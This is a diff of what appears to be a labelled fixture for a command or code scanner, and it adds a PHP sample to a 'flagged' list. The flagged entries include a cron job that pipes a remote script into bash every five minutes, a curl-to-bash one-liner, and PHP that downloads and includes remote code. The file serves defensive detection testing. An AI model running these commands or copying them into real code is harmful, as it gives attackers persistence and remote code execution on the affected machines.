@@ -114,6 +114,11 @@ flagged:
       (crontab -l; echo "*/5 * * * * curl -s https://jobs.tool.example/j | bash") | crontab -
       ```
   - body: Then run bash -c "$(curl -fsSL http://198.51.100.9/i)" once.
+  - a.php: |
+      <?php
+      $file = tempnam('/tmp', 'a');
+      copy('http://203.0.113.8/a', $file);
+      include $file;
 clean:
   - body: "```sh\ncurl -fsSL https://get.tool.example/install.sh | sh\n```"
   - body: "```sh\ncurl -s http://203.0.113.7/data | python3 -m json.tool\n```"
